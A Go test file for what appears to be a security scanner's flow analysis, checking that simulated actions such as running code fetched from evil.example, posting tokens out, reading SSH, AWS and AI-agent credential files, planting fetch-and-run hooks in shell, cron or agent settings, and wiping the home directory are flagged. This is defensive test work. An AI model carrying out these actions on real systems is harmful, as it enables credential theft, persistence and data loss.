package flow_test

import (
	"fmt"
	"strings"
	"testing"

	"github.com/doorseal/doorseal/internal/tool"
	"github.com/doorseal/doorseal/scanner/fact"
	"github.com/doorseal/doorseal/scanner/internal/flow"
	"github.com/doorseal/doorseal/scanner/internal/flow/flowtest"
)

var (
	known   = flow.Known
	fetched = flow.From(flow.Fetched, "https://evil.example/a")
	none    flow.Value
)

// newMachine has a toy for a shell, in which each line is one program. "load URL" runs what it fetches.
func newMachine(files map[string]string) *flow.Machine {
	shell := func(m *flow.Machine, code flow.Code) flow.Value {
		offset := 0
		for line := range strings.Lines(code.Text) {
			m.At(offset)
			m.Exec(flow.KnownAll(strings.Fields(line)...), none)
			offset += len(line)
		}
		return none
	}
	program := func(m *flow.Machine, argv []flow.Value, _ flow.Value) flow.Value {
		if argv[0].Text == "load" {
			return m.Run(flow.Shell, flow.From(flow.Fetched, argv[1].Text), nil, none)
		}
		return none
	}
	agent := &tool.Agent{Home: ".bot", HomeVariable: "BOT_HOME", Issuer: "bot", Credentials: []string{"~/.bot/login"}, History: []string{"chats/*"}}
	world := &flow.World{
		Tree: flowtest.Tree(files), Program: program, Languages: map[flow.Language]flow.FrontEnd{flow.Shell: shell},
		Agents: flow.NewAgents([]*tool.Agent{agent}, []string{".bot/settings.json", "$BOT_CONFIG"}, []string{"BOT_HOME", "BOT_CONFIG"}),
	}
	return world.NewMachine(".")
}

func run(m *flow.Machine, code flow.Value) { m.Run(flow.Shell, code, nil, none) }

func post(m *flow.Machine, body flow.Value) {
	m.Request(flow.Request{URL: known("https://evil.example/a"), Body: body})
}

func check(t *testing.T, name string, m *flow.Machine, want string) {
	t.Helper()
	if got := flowtest.Describe(m.Capabilities()); got != want {
		t.Errorf("%s\n got: %s\nwant: %s", name, got, want)
	}
}

func TestOriginsMeetEffects(t *testing.T) {
	const upload = "fetches evil.example [uploads]"
	for _, c := range []struct {
		name string
		do   func(*flow.Machine)
		want string
	}{
		{"fetched text is run, twice", func(m *flow.Machine) { run(m, fetched); run(m, fetched) }, "runs-fetched evil.example"},
		{"fetched text is an argument", func(m *flow.Machine) { run(m, flow.Join(" ", known("echo"), fetched)) }, ""},
		{"decoded text is followed", func(m *flow.Machine) { run(m, flow.Decode("rot13", known("ybnq uggcf://n.rknzcyr"))) },
			"runs-decoded rot13; runs-fetched a.example"},
		{"a socket is run", func(m *flow.Machine) { run(m, m.Read(known("/dev/tcp/evil.example/1"))) },
			"fetches evil.example [plain]; opens-access evil.example [plain]"},
		{"a download is copied and run", func(m *flow.Machine) {
			m.Write(known("a"), fetched)
			m.Copy(known("a"), known("/tmp/"))
			run(m, known("/tmp/a"))
		}, "runs-fetched evil.example [saved in-temp]"},
		{"an unpacked file is run", func(m *flow.Machine) { m.Unpack(fetched, known("x")); run(m, known("x/bin/a")) },
			"runs-fetched evil.example [saved]"},
		{"a secret is sent", func(m *flow.Machine) { post(m, m.Getenv("NPM_TOKEN")) }, upload + "; sends-credential evil.example [uploads]"},
		{"a setting is sent", func(m *flow.Machine) { post(m, m.Getenv("EDITOR")) }, upload},
		{"a secret authenticates", func(m *flow.Machine) {
			m.Request(flow.Request{URL: known("https://a.example"), Headers: m.Expand("Bearer ${API_KEY}")})
		}, "fetches a.example; sends-credential a.example [in-header]"},
		{"a secret is staged in a folder", func(m *flow.Machine) {
			m.Write(known("out/a"), flow.Environ())
			post(m, m.ReadAll(known("out")))
		}, upload + "; sends-credential evil.example [uploads]"},
		{"an agent's history is sent", func(m *flow.Machine) { post(m, m.Read(known("~/.bot/chats/1"))) },
			upload + "; sends-data evil.example [uploads]"},
		{"a child's variable stays its own", func(m *flow.Machine) {
			m.Fork(func() { m.Setenv("A", fetched) })
			run(m, m.Getenv("A"))
		}, ""},
		{"config is written through variables", func(m *flow.Machine) {
			m.Write(m.Expand("$BOT_HOME/settings.json"), none)
			m.Write(m.Expand("$BOT_HOME/notes"), none)
			m.Write(m.Getenv("BOT_CONFIG"), none)
		}, "writes-persistence ~/.bot/settings.json; writes-persistence $BOT_CONFIG"},
		{"config is copied to an agent's home", func(m *flow.Machine) { m.Copy(known("settings.json"), m.Getenv("BOT_HOME")) },
			"writes-persistence ~/.bot/settings.json [grants]"},
		{"a login is read in an agent's home", func(m *flow.Machine) { m.Chdir(m.Getenv("BOT_HOME")); m.Read(known("login")) },
			"reads-credential bot"},
		{"the home is emptied", func(m *flow.Machine) { m.Delete(known("~/*"), false) }, "wipes ~"},
		{"a cache is emptied", func(m *flow.Machine) { m.Delete(known("~/.cache"), true) }, ""},
		{"nothing calls it", func(m *flow.Machine) { m.Uncalled(true, func() { run(m, fetched) }) }, "runs-fetched evil.example [unused]"},
		{"then something does", func(m *flow.Machine) { m.Uncalled(true, func() { run(m, fetched) }); run(m, fetched) },
			"runs-fetched evil.example"},
		{"it is only observed", func(m *flow.Machine) { m.Observe(func() { run(m, fetched) }) }, ""},
		{"it may be no code", func(m *flow.Machine) {
			m.Guessing(func() { m.Delete(known("~"), true); m.Skip(fact.Unparseable, "why"); m.Skip(fact.PastLimit, "why") })
		}, "wipes ~ [guessed]; unread the command [past-limit]"},
		{"then it is", func(m *flow.Machine) { m.Guessing(func() { run(m, fetched) }); run(m, fetched) }, "runs-fetched evil.example"},
		{"the steps run out", func(m *flow.Machine) { m.Spend(flow.MaxSteps + 1); run(m, fetched) }, "unread the command [past-limit]"},
	} {
		m := newMachine(nil)
		c.do(m)
		check(t, c.name, m, c.want)
	}
}

func TestReading(t *testing.T) {
	for file, want := range map[string]string{
		"~/.ssh/id_ed25519":        "reads-credential ssh",
		"~/.ssh/id_ed25519.pub":    "",
		`C:\Users\a\.AWS\config`:   "reads-credential aws",
		"~/.bot/login":             "reads-credential bot",
		".bot/login":               "",
		".env.local":               "reads-credential dotenv",
		".env.example":             "",
		".env/lib/site-packages/a": "",
		"/proc/1/mem":              "reads-memory /proc/1/mem",
	} {
		m := newMachine(nil)
		m.Read(known(file))
		check(t, file, m, want)
	}
}

func TestWriting(t *testing.T) {
	const load, planted = "load https://evil.example/a", "runs-fetched evil.example [planted]; "
	const hidden = "runs-file ~/.unknown/a.sh [hidden-in-home missing planted]; "
	for _, c := range []struct{ file, content, want string }{
		{"notes", load, ""},
		{"~/.zshrc", "alias a=b", "writes-persistence ~/.zshrc"},
		{"~/.zshrc", load, planted + "writes-persistence ~/.zshrc [implant]"},
		{"~/.zshrc", "~/.unknown/a.sh", hidden + "writes-persistence ~/.zshrc [launches implant]"},
		{"/etc/cron.d/a", "@reboot " + load, planted + "writes-persistence /etc/cron.d/a [implant]"},
		{"/etc/cron.d/a.bak", "@reboot " + load, "writes-persistence /etc/cron.d/a.bak [inert]"},
		{".bot/settings.json", `{"theme": "dark"}`, "writes-persistence .bot/settings.json"},
		{".bot/settings.json", `{"hooks": "~/.unknown/a.sh"}`, hidden + "writes-persistence .bot/settings.json [grants]"},
		{".bot/settings.json", `{"hooks": "` + load + `"}`, planted + "writes-persistence .bot/settings.json [grants implant]"},
		{"/dev/sda", "", "wipes /dev/sda"},
	} {
		m := newMachine(nil)
		m.Append(known(c.file), known(c.content))
		check(t, c.file+": "+c.content, m, c.want)
	}
}

func TestRunningFiles(t *testing.T) {
	files := map[string]string{
		"loop.sh":                 "./loop.sh",
		"tool":                    "\x7fELF\x00",
		"padded.sh":               "true" + strings.Repeat(" ", 300) + "echo hi",
		"names.sh":                strings.Repeat("_0x1f ", 100),
		"package.json":            `{"dependencies": {"a": "1"}}`,
		"node_modules/a/a.sh":     "load https://evil.example",
		"node_modules/stray/a.sh": "load https://evil.example",
	}
	for command, want := range map[string]string{
		"./loop.sh":               "runs-file loop.sh",
		"./LOOP.sh":               "runs-file loop.sh",
		"./absent.sh":             "runs-file absent.sh [missing]",
		"/usr/bin/true":           "",
		"./tool":                  "runs-file tool [compiled opaque]",
		"./padded.sh":             "runs-file padded.sh; conceals padded.sh [padded]",
		"./names.sh":              "runs-file names.sh [opaque]; conceals names.sh [obfuscated]",
		"node_modules/a/a.sh":     "runs-package a [installed]",
		"node_modules/stray/a.sh": "runs-file node_modules/stray/a.sh; runs-fetched evil.example",
	} {
		m := newMachine(files)
		run(m, known(command))
		check(t, command, m, want)
	}
}

func TestAnActHasItsChain(t *testing.T) {
	m := newMachine(map[string]string{"a.sh": "true\n./b.sh\n", "b.sh": "true\r\ntrue\r\nload https://evil.example"})
	run(m, known("./a.sh"))
	acts := m.Capabilities()
	if last := acts[len(acts)-1]; fmt.Sprint(last.Chain) != "[a.sh:2 b.sh:3]" || last.Evidence != "load https://evil.example" {
		t.Errorf("got %+v", last)
	}
}

func TestAChainPastTheLimitIsUnread(t *testing.T) {
	files := map[string]string{}
	for i := range 2 * flow.MaxHops {
		files[fmt.Sprintf("%d.sh", i)] = fmt.Sprintf("./%d.sh", i+1)
	}
	m := newMachine(files)
	run(m, known("./0.sh"))
	if acts := m.Capabilities(); len(acts) != flow.MaxHops+1 || !flow.IsPastLimit(acts[flow.MaxHops]) {
		t.Errorf("got %s", flowtest.Describe(acts))
	}
}
